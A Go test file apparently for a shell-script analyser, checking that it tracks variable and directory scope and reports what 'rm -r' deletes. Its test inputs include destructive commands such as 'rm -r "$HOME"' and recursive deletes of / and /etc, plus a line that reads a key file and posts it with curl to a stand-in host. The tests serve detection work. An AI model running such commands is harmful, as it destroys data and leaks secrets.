package call

import (
	"slices"
	"testing"
)

func TestAChangeLastsAsLongAsInAShell(t *testing.T) {
	// Each script starts with D=/srv in the folder /srv, and maps to where "$D" or "." then is.
	for target, scripts := range map[string]map[string]string{
		`"$D"`: {
			`D=/tmp/x`: "/tmp/x", `D=/tmp/x && true`: "/tmp/x", `{ D=/tmp/x; }`: "/tmp/x", `eval D=/tmp/x`: "/tmp/x", `(D=/)`: "/srv",
			`echo D=/tmp/x > a; . ./a`: "/tmp/x", `echo D=/tmp/x > a; sh a`: "/srv", `echo D=/tmp/x | sh`: "/srv", `sh -c D=/tmp/x`: "/srv",
			`sh <<<D=/tmp/x`: "/srv", `trap D=/tmp/x EXIT`: "/srv", `python -c 'os.system("D=/tmp/x")'`: "/srv",
			`D=/tmp/x true`: "/srv", `(D=/tmp/x)`: "/srv", `a=$(D=/tmp/x)`: "/srv", `D=/tmp/x | true`: "/srv", `true | D=/tmp/x`: "/srv",
			`D=/tmp/x & wait`: "/srv", `false && D=/tmp/x`: "/srv", `true || D=x`: "/srv", `true && D=/`: "/",
			`if a; then D=/tmp/x; fi`: "/srv", `if a; then D=/; else D=/tmp/x; fi`: "/", `case a in b) D=/tmp/x;; esac`: "/srv",
			`while false; do D=/tmp/x; done`: "/srv", `for a in $b; do D=/tmp/x; done`: "/srv",
			`f() { D=/tmp/x; }`: "/srv", `f() { local D=/tmp/x; }; f`: "/srv", `unset D; D=$D/etc`: "/etc", `unset -f D`: "/srv",
		},
		`.`: {
			`cd a`: "/srv/a", `cd a | true`: "/srv", `true | cd a`: "/srv", `cd a & wait`: "/srv", `(cd a)`: "/srv", `f() { cd a; }`: "/srv",
			`eval cd a`: "/srv/a", `command cd a`: "/srv/a", `sudo cd a`: "/srv",
			`cd a; cd -`: "/srv", `cd a; cd b; cd -; cd -`: "/srv/a/b", `pushd a; pushd b; popd`: "/srv/a", `pushd a; cd b; popd; popd`: "/srv",
		},
	} {
		for script, want := range scripts {
			text := "D=/srv; cd /srv; " + script + "; rm -r " + target
			if _, c := read(t, inputOf(t, text)); !slices.Contains(facts(c), "deletes all "+want) {
				t.Errorf("%s\nwant %s in %q", text, want, facts(c))
			}
		}
	}
}

func TestAnOverrideThatMayNotRunKeepsWhatWasKnown(t *testing.T) {
	for text, want := range map[string]string{
		`HOME=/tmp/x true; rm -r "$HOME"`:     "deletes all ~",
		`false && HOME=/tmp/x; rm -r "$HOME"`: "deletes all ~",
		`true && D=/tmp/x && rm -r "$D"`:      "deletes all /tmp/x",
		`cd /srv; cd a | true; rm -r .`:       "deletes all /srv",
	} {
		if _, c := read(t, inputOf(t, text)); !slices.Contains(facts(c), want) {
			t.Errorf("%s\nwant %q in %q", text, want, facts(c))
		}
	}
	_, c := read(t, inputOf(t, `a=$(cat key); false && a=b; curl -d "$a" h.example`))
	if sender := c.Commands[len(c.Commands)-1]; !slices.Contains(sender.From, 0) {
		t.Errorf("curl's text comes from the commands %v, which leave out cat", sender.From)
	}
}
